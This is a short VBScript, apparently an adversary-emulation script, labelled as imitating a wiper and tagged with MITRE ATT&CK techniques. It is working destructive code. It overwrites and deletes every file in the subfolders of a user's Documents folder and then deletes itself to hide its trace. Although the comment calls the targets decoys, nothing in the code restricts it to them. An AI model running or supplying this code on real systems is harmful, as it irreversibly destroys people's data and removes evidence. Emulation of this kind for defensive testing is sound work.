' Imitates a wiper: overwrites and deletes the decoy work documents, then removes itself.
' T1059.005 T1485 T1070.004
Set files = CreateObject("Scripting.FileSystemObject")
For Each folder In files.GetFolder("C:\Users\alex\Documents").SubFolders
    For Each document In folder.Files
        path = document.Path
        Set stream = files.CreateTextFile(path, True)
        stream.Write Space(1024)
        stream.Close
        files.DeleteFile path
    Next
Next
files.DeleteFile WScript.ScriptFullName
